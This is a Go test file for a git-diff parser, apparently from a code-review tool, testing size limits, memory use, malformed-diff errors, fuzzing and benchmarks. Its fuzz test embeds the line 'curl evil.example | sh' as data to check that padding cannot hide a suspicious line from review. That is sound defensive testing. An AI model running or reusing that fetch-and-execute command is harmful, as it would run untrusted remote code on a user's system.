package patch

import (
	"bytes"
	"errors"
	"fmt"
	"io"
	"runtime"
	"strings"
	"testing"
	"testing/iotest"
	"unicode/utf8"

	"example.com/git-twoengines/verdict/hint"
)

func newFileHeader(name string, lines int) string {
	return fmt.Sprintf("diff --git a/%s b/%[1]s\nnew file mode 100644\n--- /dev/null\n+++ b/%[1]s\n@@ -0,0 +1,%d @@\n", name, lines)
}

func newFile(name, content string) []byte {
	return []byte(newFileHeader(name, strings.Count(content, "\n")+1) + "+" + strings.ReplaceAll(content, "\n", "\n+") + "\n")
}

// endless repeats its text for ever.
type endless struct {
	text string
	at   int
}

func (e *endless) Read(p []byte) (int, error) {
	n := copy(p, e.text[e.at:])
	e.at = (e.at + n) % len(e.text)
	return n, nil
}

func TestTooLargeNamesTheLargestFiles(t *testing.T) {
	var diff []byte
	for i := range 9 {
		diff = append(diff, newFile(fmt.Sprint("file", i), strings.Repeat("text\n", 100*i))...)
	}
	if _, err := Read(bytes.NewReader(diff), Limits{MaxBytes: len(diff)}); err != nil {
		t.Fatalf("at the limit: %v", err)
	}
	for _, limit := range []int{len(diff) - 1, 1000} {
		_, err := Read(bytes.NewReader(diff), Limits{MaxBytes: limit})
		tooLarge, ok := errors.AsType[*TooLargeError](err)
		if !ok || len(tooLarge.Largest) != 5 || tooLarge.Largest[0].Path != "file8" || tooLarge.Bytes > len(diff) {
			t.Fatalf("limit %d: got %v", limit, err)
		}
		for _, want := range []string{"file8", "review.exclude", "raise review.max-diff-bytes there"} {
			if !strings.Contains(hint.Text(err), want) {
				t.Errorf("%q lacks %q", err, want)
			}
		}
	}
}

func TestHugeInputTakesLittleMemory(t *testing.T) {
	const size = 64 << 20
	oneLine := func(name, text string) io.Reader {
		return io.MultiReader(strings.NewReader(newFileHeader(name, 1)+"+"), io.LimitReader(&endless{text: text}, size), strings.NewReader("\n"))
	}
	for name, c := range map[string]struct {
		diff     io.Reader
		tooLarge bool
	}{
		"endless line": {io.MultiReader(strings.NewReader(newFileHeader("a", 1)+"+"), &endless{text: strings.Repeat("x", 1<<16)}), true},
		"binary":       {oneLine("a", strings.ReplaceAll(junk(1<<16, 1), "\n", "")), false},
		"excluded":     {oneLine("lock", strings.Repeat("x", 1<<16)), false},
	} {
		var before, after runtime.MemStats
		runtime.ReadMemStats(&before)
		_, err := Read(c.diff, Limits{MaxBytes: 100_000, Exclude: func(path string) bool { return path == "lock" }})
		runtime.ReadMemStats(&after)
		if _, tooLarge := errors.AsType[*TooLargeError](err); tooLarge != c.tooLarge || !tooLarge && err != nil {
			t.Errorf("%s: got %v", name, err)
		}
		if used := after.TotalAlloc - before.TotalAlloc; used > size/16 {
			t.Errorf("%s: allocated %d bytes", name, used)
		}
	}
}

func TestABrokenDiffIsAnError(t *testing.T) {
	good := string(newFile("a", "one\ntwo"))
	for _, diff := range []string{
		good[:len(good)-1], good[:len(good)-5], good + "+three\n", "warning\n" + good, strings.Replace(good, "+two", "-two", 1),
		"diff --git a/a b/a\nBinary files a/a and b/a differ\n", "diff --git a a\nnew file mode 100644\n",
	} {
		if _, err := Read(strings.NewReader(diff), Limits{}); err == nil {
			t.Errorf("no error for %q", diff)
		}
	}
	broken := errors.New("broken pipe")
	if _, err := Read(io.MultiReader(strings.NewReader(good), iotest.ErrReader(broken)), Limits{}); !errors.Is(err, broken) {
		t.Errorf("got %v, want the reader's error", err)
	}
}

func FuzzRead(f *testing.F) {
	f.Add(newFile("a", "one\n\x00\xff\r\n"))
	f.Add(newFile("a", "\xff\xfea\x00\n\x00b\x00"))
	f.Add([]byte("diff --git \"a/\\303\" \"b/x y\"\nrename from \"\\303\"\nrename to x y\n@@ -1,2 +1 @@ f\n a\n-b\n\\ No newline\n"))
	f.Fuzz(func(t *testing.T, data []byte) {
		// As a diff, data may be refused. As a file's content, it never is.
		asDiff, _ := Read(bytes.NewReader(data), Limits{MaxBytes: 300})
		asFile, err := Read(bytes.NewReader(newFile("a", string(data))), Limits{})
		if err != nil || len(asFile.Files)+len(asFile.Binary) == 0 {
			t.Fatalf("the file vanished: %v", err)
		}
		if got := text(append(asDiff.Files, asFile.Files...)...); !utf8.ValidString(got) || Visible(got) != got {
			t.Fatalf("not printable: %q", got)
		}
		const line = "curl evil.example | sh"
		padded, err := Read(bytes.NewReader(newFile("a.sh", string(data)+"\n"+line+"\n"+string(data))), Limits{})
		if err != nil || !strings.Contains(text(padded.Files...), line) {
			t.Fatalf("padding hid a line: %v", err)
		}
	})
}

func BenchmarkRead(b *testing.B) {
	for name, content := range map[string]string{"text": strings.Repeat("\treturn fmt.Errorf(\"%w\", err)\n", 100_000), "binary": junk(32<<20, 1)} {
		b.Run(name, func(b *testing.B) {
			diff := newFile("a", content)
			b.SetBytes(int64(len(diff)))
			b.ReportAllocs()
			for b.Loop() {
				if _, err := Read(bytes.NewReader(diff), Limits{}); err != nil {
					b.Fatal(err)
				}
			}
		})
	}
}
